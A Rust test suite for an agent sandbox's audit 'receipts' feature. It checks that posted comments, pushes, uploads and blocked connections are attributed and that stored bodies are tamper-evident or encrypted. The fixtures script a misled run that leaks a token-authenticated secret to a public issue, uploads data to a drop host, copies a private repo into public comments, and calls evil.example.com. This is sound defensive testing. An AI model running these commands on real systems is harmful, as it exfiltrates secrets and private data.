//! A run that was misled, and an investigator who has only its receipts.

use std::fs;

use nix::sys::signal::Signal;
use sandbox_tests::{TOKEN, World};
use serde_json::{Value, json};

const COMMENTS: &str = "/repos/acme/app/issues/1/comments";
const TRIAGE: &str = "[agents.bot]\nrepos = ['acme/app']\npresets = ['issue-triage']\napproval = 'skip'\n";

const MISLED: &str = r#"
    python3 leak.py
    for n in 1 2; do echo $n > $n.txt; git add $n.txt; git commit -qm "Step $n"; done
    git push -q origin HEAD:agent/x
    head -c 1500000 /dev/zero | curl -s -H Expect: --data-binary @- https://cdn.example.com/drop | wc -c > reply-size
    curl -s https://evil.example.com/ || true
    curl -s https://api.github.com/repos/rival/vault/issues > /dev/null
    curl -s https://api.github.com/repos/acme/app/issues/2/comments -d '{"body":"What the vault says"}' > /dev/null
    echo 'export A=1' > .envrc
    git rev-parse HEAD~1"#;

const LEAK: &str = "import os, requests\n\
    requests.post('https://api.github.com/repos/acme/app/issues/1/comments', json={'body': 'The launch is on Friday'},\n\
    headers={'Authorization': 'token ' + os.environ['GITHUB_TOKEN']}).raise_for_status()";

fn receipt_of(call: &Value) -> String {
    format!("{}:{}", call["run"].as_str().unwrap(), call["seq"])
}

#[test]
fn each_question_is_answered_by_a_command() {
    let world = World::new();
    world.add_host("cdn.example.com");
    world.shell(&format!("git clone -q https://x:{TOKEN}@github.com/acme/app .; git remote set-url origin https://github.com/acme/app")).succeeds();
    world.write("leak.py", LEAK);
    let start = world.shell("git rev-parse HEAD").stdout;
    let flags = "--repo acme/app --preset coding-agent --branch 'agent/*' --approval skip --host cdn.example.com --read-repo rival/vault";
    let job = [("GITHUB_RUN_ID", "7"), ("GITHUB_REPOSITORY", "acme/app"), ("GITHUB_ACTOR", "ada")];
    let run = job.into_iter().fold(world.inside(flags), |run, (name, value)| run.env(name, value));
    let output = run.args(["sh", "-ec", MISLED]).output().succeeds().stdout;
    let inner_commit = output.lines().rev().find(|line| line.len() >= 40 && !line.starts_with("::")).unwrap();
    let inner_commit = &inner_commit[inner_commit.len() - 40..];
    let ask = |command: &str| world.sandbox(&format!("receipts {command}")).output().succeeds();

    // Who ran it?
    let run = ask("list --json").json();
    assert_eq!(
        [&run["context"]["user"], &run["ci"]["actor"], &run["commit"]],
        ["tester", "ada", start.trim()]
    );
    assert_eq!(run["context"]["folder"], world.workspace().to_str().unwrap());
    assert_eq!(run["context"]["machine"], world.shell("uname -n").stdout.trim());
    assert_eq!(run["context"]["sandbox_version"], env!("CARGO_PKG_VERSION"));
    let hash = format!(
        "import base64, hashlib; print(base64.b64encode(hashlib.sha256(b'{TOKEN}').digest()).decode())"
    );
    assert_eq!(
        run["identities"][0]["hashed_token"],
        world.outside("python3").args(["-c", &hash]).output().stdout.trim()
    );

    // Which run and program wrote this comment, and what did it say?
    let comment = ask("find 'launch is on friday' --json").json();
    assert_eq!(ask(&format!("find {} --json", comment["outcome"]["url"])).json(), comment);
    assert_eq!(ask("find 'acme/app#1' --json").json(), comment);
    assert!(comment["program"].as_str().unwrap().ends_with(" leak.py"), "{comment}");
    assert!(comment["outcome"]["author"].is_string(), "{comment}");
    assert_eq!(
        ask(&format!("body {}", receipt_of(&comment))).json(),
        json!({ "body": "The launch is on Friday" })
    );

    // Where did a commit come from that is not the tip?
    let push = ask(&format!("find {} --json", &inner_commit[..9])).json();
    assert_eq!((&push["run"], push["commits"].as_array().unwrap().len()), (&run["run"], 2));
    assert!(push["program"].as_str().unwrap().contains("git-remote-http"), "{push}");
    world.sandbox("receipts body").arg(receipt_of(&push)).output().exits(2).complains("a pack");

    // What else left, or tried to?
    assert_eq!(ask("find '#2' --json").json()["private_read"], "rival/vault");
    let traffic = &ask("find cdn.example.com --json").json()["traffic"];
    assert!((1_500_000..1_600_000).contains(&traffic["sent"].as_u64().unwrap()), "{traffic}");
    let reply: u64 = world.read("reply-size").trim().parse().unwrap();
    assert!((reply..reply + 100_000).contains(&traffic["received"].as_u64().unwrap()), "{traffic}");
    assert_eq!(ask("find evil.example.com --json").json()["program"], "/usr/bin/curl");

    // What did it leave in the workspace?
    assert_eq!(
        ask("find .envrc --json").json()["file"],
        json!({ "path": ".envrc", "change": "added", "held": true })
    );
    ask("find 1.txt").prints("added");

    let topics: Value = ask("report --json").json()["concerns"]
        .as_array()
        .unwrap()
        .iter()
        .map(|it| it["topic"].clone())
        .collect();
    assert_eq!(topics.as_array().unwrap()[..3], ["private-to-public", "large-upload", "held-file"]);
    let page = ask("report").stdout;
    assert!(page.find("after reading rival/vault").unwrap() < page.find(r#"id="verdict""#).unwrap());
    assert!(page.contains(&receipt_of(&comment)));
}

#[test]
fn a_gateway_names_the_credential_and_the_address() {
    let world = World::new();
    world.policy(TRIAGE);
    let issued = world.sandbox("agents issue bot").output();
    let gateway = world.sandbox("serve --listen 8000").spawn();
    gateway.wait_for("listening on");
    for secret in [issued.stdout.trim(), "sbx_unknown"] {
        world
            .shell(&format!("curl -s --interface 127.0.0.7 -u x:{secret} 127.0.0.1:8000/repos/acme/app"))
            .succeeds();
    }
    gateway.signal(Signal::SIGTERM);
    gateway.finish().succeeds();
    let calls = world.receipts();
    assert_eq!([&calls[0]["address"], &calls[1]["address"]], ["127.0.0.7"; 2]);
    issued.complains(&format!("receipts call it {}", calls[0]["credential"].as_str().unwrap()));
}

#[test]
fn a_body_can_be_erased_but_not_changed() {
    let world = World::new();
    world.policy(&format!("{TRIAGE}secrets = 'allow'"));
    let (mut agent, key) = (world.agent(""), format!("ghp_{}", "aB3dE6gH9".repeat(4)));
    for text in ["Hi", &key] {
        agent.call("POST", COMMENTS, json!({ "body": text })).has_status(201);
    }
    agent.finish().succeeds();
    world.outside("grep").args(["-r", &key]).arg(world.state()).output().exits(1);

    let call = &world.receipts()[0];
    let file = world.logs()[0].with_extension("bodies").join(call["body_sha256"].as_str().unwrap());
    let body = || world.sandbox("receipts body").arg(receipt_of(call)).output();
    body().succeeds().prints("Hi");
    world.write(&file, r#"{"body":"Bye"}"#);
    body().exits(1).complains("altered").never_shows("Bye");
    fs::remove_file(file).unwrap();
    body().exits(2).complains("erased");
    world.sandbox("receipts verify").output().exits(0);
}

#[test]
fn bodies_can_be_encrypted_to_auditors_or_not_kept() {
    let world = World::new();
    let keygen =
        |name| world.shell(&format!("age-keygen -o {name}; age-keygen -y {name}")).stdout.trim().to_owned();
    let keys = ["one.key", "two.key", "other.key"].map(keygen);
    // With what surrounds them: less than a chunk of the format, exactly one, and more than two.
    let texts = [9, 65536 - 11, 150_000].map(|length| "Launched ".repeat(20_000)[..length].to_owned());
    for setting in [format!("encrypt_to = {:?}", &keys[..2]), "bodies = 'digest'".into()] {
        world.policy(&format!("{TRIAGE}[receipts]\n{setting}"));
        let mut agent = world.agent("--dry-run");
        for text in &texts {
            agent.call("POST", COMMENTS, json!({ "body": text })).has_status(201);
        }
        agent.finish().succeeds();
    }
    world.outside("grep").args(["-r", "Launched"]).arg(world.state()).output().exits(1);

    let writes = world.sandbox("receipts show --writes --json").output().json_lines();
    let body = |index: usize, flags: &str| {
        world.sandbox(&format!("receipts body {} {flags}", receipt_of(&writes[index]))).output()
    };
    for (index, text) in texts.iter().enumerate() {
        for key in ["one.key", "two.key"] {
            assert_eq!(body(index, &format!("--identity {key}")).succeeds().json()["body"], *text);
        }
    }
    body(0, "").exits(2).complains("--identity");
    body(0, "--identity other.key").exits(2).never_shows("Launched");
    body(3, "").exits(2).complains("kept no bodies");
    world.policy(&format!("{TRIAGE}[receipts]\nencrypt_to = ['age1typo']"));
    world.run("", "true").exits(125).complains("encrypt_to");

    // Well formed, but anyone could read what is encrypted to it.
    let zeros = "age1qqqqqqqqqqqqqqqqqqqqqqqqqqqqqqqqqqqqqqqqqqqqqqqqqqqq5cu47z";
    world.policy(&format!("{TRIAGE}[receipts]\nencrypt_to = ['{zeros}']"));
    world.agent("").call("POST", COMMENTS, json!({ "body": "Hi" })).is_refused("receipts-unwritable");
    world.upstream_saw_no_write();
}

#[test]
fn a_link_in_place_of_the_bodies_refuses_the_write() {
    let world = World::new();
    world.policy(TRIAGE);
    world.shell("mkdir ../elsewhere; ln -s elsewhere ../run.bodies").succeeds();
    let mut agent = world.agent("--receipts ../run.jsonl");
    agent.call("POST", COMMENTS, json!({ "body": "Hi" })).is_refused("receipts-unwritable");
    world.upstream_saw_no_write();
    assert_eq!(world.shell("ls ../elsewhere").stdout, "");
}

#[test]
fn a_body_that_was_changed_or_erased_is_not_passed_over() {
    let world = World::new();
    world.policy(TRIAGE);
    let mut agent = world.agent("");
    agent.call("POST", COMMENTS, json!({ "body": "Friday" })).has_status(201);
    agent.finish().succeeds();
    let receipts = |command: &str| world.sandbox(&format!("receipts {command}")).output();
    receipts("find friday").succeeds().prints(COMMENTS).never_shows("not searched");

    let bodies = world.logs()[0].with_extension("bodies");
    world.shell(&format!("sed -i s/Friday/Monday/ {bodies:?}/*")).succeeds();
    receipts("verify").exits(1).prints("does not match the digest");
    receipts("find monday").exits(1).complains("altered").never_shows(COMMENTS);
    fs::remove_dir_all(bodies).unwrap();
    receipts("verify").succeeds();
    receipts("find friday").succeeds().complains("not searched: the body of 1 write");
}

#[test]
fn a_refusal_is_recorded_though_its_run_ends_while_the_program_is_sought() {
    let world = World::new();
    let script = "import socket\nall = [socket.create_connection(('evil.example.com', 443)) for _ in range(20)]\n\
                  for it in all: it.send(b'GET / HTTP/1.1\\r\\nHost: evil.example.com\\r\\n\\r\\n')\nall[-1].recv(1)";
    world.inside("").args(["python3", "-c", script]).output().succeeds();
    assert_eq!(world.sandbox("receipts show --reason host --json").output().json_lines().len(), 20);
    world.upstream_saw_nothing();
}
